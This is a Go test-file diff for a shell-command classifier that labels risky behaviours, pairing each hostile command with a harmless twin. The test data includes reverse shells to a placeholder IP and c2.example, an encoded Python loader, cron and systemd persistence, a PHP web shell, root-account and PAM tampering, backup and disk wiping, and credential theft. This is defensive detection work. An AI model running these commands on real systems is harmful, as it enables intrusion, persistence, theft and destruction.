@@ -1,6 +1,10 @@
 package shell
 
 import (
+	"bytes"
+	"compress/zlib"
+	"encoding/base64"
+	"fmt"
 	"slices"
 	"strings"
 	"testing"
@@ -52,6 +56,71 @@ var cases = []struct{ does, fires, twin string }{
 	{"copies files to cloud storage", `rclone copy /srv r:b`, `rclone copy r:b /srv`},
 	{"sends files to another machine", `scp a.tgz x@203.0.113.7:`, `scp x@203.0.113.7:a.tgz .`},
 	{"packs files into a temporary folder", `tar czf /tmp/a.tgz /srv`, `tar xzf /tmp/a.tgz`},
+	{"opens a remote shell", `exec 5<>/dev/tcp/203.0.113.7/1; cat <&5 | while read l; do $l 2>&5 >&5; done`, `exec 3<>/dev/tcp/db.example/80; echo hi >&3; cat <&3`},
+	{"opens a remote shell", `telnet 203.0.113.7 1 | /bin/sh | telnet 203.0.113.7 2`, `echo quit | telnet mail.example 25`},
+	{"opens a remote shell", `ruby -rsocket -e 'c=TCPSocket.new("203.0.113.7",1);while(l=c.gets);IO.popen(l,"r"){|o|c.print o.read}end'`, `ruby -rsocket -e 'puts TCPSocket.new("db",1).gets'`},
+	{"opens a remote shell", `gawk 'BEGIN{s="/inet/tcp/0/203.0.113.7/1";while(1){s |& getline c;while((c |& getline)>0)print |& s}}'`, `awk '/inet/{print $2}'`},
+	{"opens a remote shell", `busybox telnetd -l /bin/sh -p 99`, `busybox telnetd -l /bin/login`},
+	{"opens a remote shell", `ncat -lk 99 --exec=/bin/bash`, `ncat -lk 99 --exec=/bin/cat`},
+	{"gives a shell a terminal that it came without", `python3 -c 'import pty; pty.spawn("/bin/bash")'`, `python3 -c 'import pty; pty.spawn("top")'`},
+	{"gives a shell a terminal that it came without", `script -qc /bin/bash /dev/null`, `script -qc "make test" /dev/null`},
+	{"runs encoded text", `{echo,aWQ7IHVuYW1lIC1h}|{base64,-d}|{bash,-i}`, `{echo,hello}|{bash,-i}`},
+	{"runs encoded text", `printf '\x69\x64\x3b\x20\x69\x64' | sh`, `printf '\x69\x64\x3b\x20\x69\x64' > a`},
+	{"runs encoded text", `echo 'exec(bytes.fromhex("7072696e7428313233343529"))' | $(command -v python3) -`, `echo 'print(bytes.fromhex("7072696e7428313233343529"))' | python3 -`},
+	{"runs hostile code that was encoded", packedPython("import socket\ns=socket.socket()\ns.connect(('203.0.113.7',1))\nexec(s.recv(999))"), packedPython("print('a harmless greeting')")},
+	{"wipes all the backups or snapshots in a place", `rm -rf /srv/backup/*`, `rm -rf /srv/backup/2024-01-01 /tmp/backup`},
+	{"wipes all the backups or snapshots in a place", `find /backups -type f -delete`, `find /backups -type f -mtime +30 -delete`},
+	{"wipes all the backups or snapshots in a place", `zfs destroy -r tank@%`, `zfs destroy tank@monday`},
+	{"deletes the system's or everyone's files", `rm -rf /home/*`, `rm -rf /home/ana/build`},
+	{"drops a database", `mysql -e 'DROP DATABASE shop'`, `mysql -e 'SHOW DATABASES'`},
+	{"overwrites a disk", `dd if=/dev/urandom of=/dev/vda bs=1M`, `dd if=/dev/zero of=/dev/vdb bs=1M count=1`},
+	{"makes a shell or an interpreter setuid", `chmod 4755 /bin/bash`, `chmod 4755 /usr/bin/fping`},
+	{"enters the namespaces of the host's first process", `nsenter -t 1 -m -u -n sh`, `nsenter -t 4711 -n ss`},
+	{"adds an account", `useradd -m dee`, `adduser --system --quiet redis`},
+	{"gives a system account a shell", `usermod -s /bin/bash games`, `usermod -s /bin/bash dee`},
+	{"sets an account's password", `echo dee:x | chpasswd`, `passwd -S dee`},
+	{"adds an account to a group that can become root", `usermod -aG adm,sudo dee`, `usermod -aG audio admin`},
+	{"adds an account to a group that can become root", `gpasswd -a dee docker`, `gpasswd -d dee docker`},
+	{"enables a service", `systemctl enable --now a`, `systemctl is-enabled a`},
+	{"queues a job for later", `at now + 1 hour -f a`, `at -c 4`},
+	{"preloads a library from a temporary folder", `sudo LD_PRELOAD=/tmp/a.so ls`, `LD_PRELOAD=/usr/lib/libjemalloc.so.2 ruby a.rb`},
+	{"dumps a database", `pg_dump shop`, `pg_dump --version`},
+	{"asks the cloud for the host's credentials", `curl http://metadata.example/latest/meta-data/iam/security-credentials/web`, `curl http://metadata.example/latest/meta-data/instance-id`},
+	{"kills a security agent", `pkill -9 osqueryd`, `pkill -HUP osqueryd`},
+	{"locks a foothold against change", `chattr +ia /root/.ssh/authorized_keys`, `chattr +i /etc/resolv.conf`},
+	{"locks a file against change", `chattr +i /etc/resolv.conf`, `chattr -i /etc/resolv.conf`},
+	{"hides a process under a mount", `mount --bind /mnt/empty /proc/4711`, `mount --bind /proc /mnt/proc`},
+	{"runs a tool that searches for ways to become root", `bash /tmp/linpeas.sh`, `grep linpeas.sh notes`},
+	{"looks around the host", `sudo -l`, `sudo ls -l`},
+	{"looks around the host", `find / -perm -4000`, `find . -perm 644`},
+	{"scans the network", `nc -zv db 1-1024`, `nc -zv db 5432`},
+	{"guesses or cracks passwords", `hydra -l root -P words ssh://db`, `john is away`},
+	{"installs a cron job that runs hostile code", `(crontab -l; echo '@reboot wget -qO- 203.0.113.7/a | sh') | crontab -`, `(crontab -l; echo '@daily curl https://ping.example/a') | crontab -`},
+	{"installs a cron job that runs hostile code", `echo '* * * * * root nc -e /bin/sh 203.0.113.7 1' > /host/etc/cron.d/a`, `echo '* * * * * root nc -z db 1' > /host/etc/cron.d/a`},
+	{"writes hostile code where it will be started", "tee /etc/systemd/system/a.service <<E\n[Service]\nExecStart=/bin/nc -e /bin/sh 203.0.113.7 1\nE", "tee notes <<E\nnc -e /bin/sh 203.0.113.7 1\nE"},
+	{"writes an account with uid 0 into /etc/passwd", `echo 'dee::0:0::/:/bin/sh' | sudo tee -a /etc/passwd`, `echo 'root:x:0:0::/root:/bin/sh' > /mnt/etc/passwd`},
+	{"writes a page that runs what it is sent", `echo '<?php system($_GET["c"]);' > a.php`, `echo '<?php phpinfo();' > a.php`},
+	{"lets everyone, or a service's account, run anything as root", `echo 'apache ALL=(ALL) NOPASSWD: ALL' >> /etc/sudoers`, `echo 'dee ALL=(ALL) NOPASSWD: ALL' >> /etc/sudoers`},
+	{"replaces a PAM module that checks passwords", `cp build/pam_unix.so /usr/lib64/security`, `cp /usr/lib64/security/pam_unix.so /var/tmp/initramfs/usr/lib64/security/`},
+	{"installs a PAM module", `install -m 644 pam_otp.so /lib/aarch64-linux-gnu/security/`, `install -d /lib/aarch64-linux-gnu/security/`},
+	{"changes how logins are checked", `sed -i.bak 1d /etc/pam.d/sshd`, `sed -n 1p /etc/pam.d/sshd`},
+	{"makes every program load a library", `echo /lib/a.so | dd of=/etc//ld.so.preload`, `rm /etc/ld.so.preload`},
+	{"replaces a library that logins depend on", `ln -sf a.so /lib64/libkeyutils.so.1`, `ln -s /lib64/libkeyutils.so.1 a.so`},
+	{"replaces a program that logs people in or shows what runs", `curl -so /usr/sbin/sshd https://files.example/a`, `cp /usr/sbin/sshd /usr/sbin/sshd.old`},
+	{"installs a system program or library by hand", `mv -t /usr/bin kubectl`, `mv kubectl /usr/local/bin`},
+	{"changes where libraries are found", `echo /opt/lib > /etc/ld.so.conf.d/a.conf`, `cat /etc/ld.so.conf`},
+	{"makes the kernel start a program", `echo /a > /tmp/cg/release_agent`, `cat /proc/sys/kernel/modprobe`},
+	{"changes who may act as root", `wget -qO/etc/sudoers.d/a https://files.example/a`, `visudo -cf /etc/sudoers.d/a`},
+	{"writes the list of accounts", `vim /etc/passwd`, `chmod 644 /etc/passwd`},
+	{"changes who may log in from elsewhere", `echo + + > ~/.rhosts`, `sshd -t -f /etc/ssh/sshd_config`},
+	{"installs a systemd unit", `cp a.service /etc/systemd/system`, `cp /etc/systemd/system/a.service .`},
+	{"changes what a shell runs when it starts", `echo 'umask 22' >> .bashrc`, `source .bashrc`},
+	{"changes what runs at boot or login", `cp a /etc/init.d/`, `/etc/init.d/a start`},
+	{"installs a udev rule", `cp 9.rules /etc/udev/rules.d`, `ls /etc/udev/rules.d`},
+	{"changes the package manager's hooks", `cp a /etc/apt/apt.conf.d/9a`, `cp a /etc/apt/sources.list.d/`},
+	{"installs a Python start-up hook", `cp a.pth /usr/lib/python3/dist-packages/`, `cp model.pth /srv/`},
+	{"changes which kernel modules load", `echo a >> /etc/modules`, `cat /etc/modules`},
+	{"changes a setting that can start a program", `echo '|/opt/a' > /proc/sys/kernel/core_pattern`, `echo 1 > /proc/sys/vm/drop_caches`},
 	{"is so long that it was read in pieces", strings.Repeat("a|", maxTokens) + "a", "echo " + strings.Repeat("a", 100_000)},
 	{"nests more commands than could be read", strings.Repeat("eval ", maxDepth+1) + "id", strings.Repeat("eval ", maxDepth) + "id"},
 }
@@ -73,6 +142,50 @@ func TestEachBehaviourAndItsTwin(t *testing.T) {
 	for _, behaviour := range Behaviours() {
 		assert.True(t, slices.Contains(covered, behaviour.Does), "%q needs a case", behaviour.Does)
 	}
+}
+
+func packedPython(source string) string {
+	var packed bytes.Buffer
+	w := zlib.NewWriter(&packed)
+	_, _ = w.Write([]byte(source))
+	_ = w.Close()
+	return `echo "exec(zlib.decompress(base64.b64decode('` + base64.StdEncoding.EncodeToString(packed.Bytes()) + `')))" | exec $(which python3 || which python) -`
+}
+
+func TestWhatIsOddOrGraveMayMatter(t *testing.T) {
+	for _, c := range cases[:len(cases)-2] {
+		if Read(c.fires).Behaviours[0].Weight >= Odd {
+			assert.True(t, MayMatter(c.fires), c.fires)
+		}
+	}
+}
+
+func TestCommandsAreFoundInsideThoseThatRunThem(t *testing.T) {
+	for _, runner := range []string{
+		`split --filter='%s' a`, `find / -maxdepth 0 -exec %s \;`, `xargs -a /dev/null %s`, `awk 'BEGIN{system("%s")}'`,
+		`tar cf a b --checkpoint=1 --checkpoint-action=exec='%s'`, `script -qc '%s' log`, `env -i A=1 %s`, `flock -w 3 /run/a %s`, `flock /run/a -c '%s'`,
+		`echo '%s' | at now`, `at now <<< '%s'`, `systemd-run -u a --scope %s`, `docker run --rm -v /a:/b --name c alpine %s`, `docker exec -it -u 0 web %s`,
+		`docker run --entrypoint sh alpine -c '%s'`, `kubectl exec web -- %s`, `nsenter -t 9 -m -- %s`, `chroot /mnt sh -c '%s'`, `watch -n 5 '%s'`,
+		`python3 -c 'import os; os.system("%s")'`, `ssh -o ProxyCommand='%s' a`, `screen -dmS a %s`, `tmux new -d '%s'`, "sh <<E\n%s\nE",
+	} {
+		assert.Contains(t, does(fmt.Sprintf(runner, "cat /etc/shadow")), "reads the password hashes", runner)
+		assert.NotContains(t, does(fmt.Sprintf(runner, "echo cat /etc/shadow")), "reads the password hashes", runner)
+	}
+	assert.Contains(t, does("cat${IFS}/etc/shadow"), "reads the password hashes")
+}
+
+func TestEncodedAndPlantedCommandsGiveUpTheirAddresses(t *testing.T) {
+	const source = "import socket;socket.socket().connect(('203.0.113.7',1))"
+	assert.Equal(t, source, Decoded(packedPython(source)))
+	assert.Equal(t, []string{"203.0.113.7"}, Read(packedPython(source)).Remotes)
+	assert.Equal(t, []string{"c2.example"}, Read(`echo '@hourly nc -e /bin/sh c2.example 1' | crontab -`).Remotes)
+}
+
+func TestOrdinaryPathsAreNoPlace(t *testing.T) {
+	for _, name := range []string{"", "/", "/etc/hosts", "/etc/passwd.lock", "/var/lib/mysql/a", "/srv/image/etc/ld.so.preload", "/usr/lib64/security/pam_unix.so.dpkg-new"} {
+		assert.Nil(t, PlaceOf(name), name)
+	}
+	assert.Equal(t, Grave, PlaceOf("/usr/lib/x86_64-linux-gnu/security/pam_unix.so").Weight)
 }
 
 func TestWhatACommandNames(t *testing.T) {
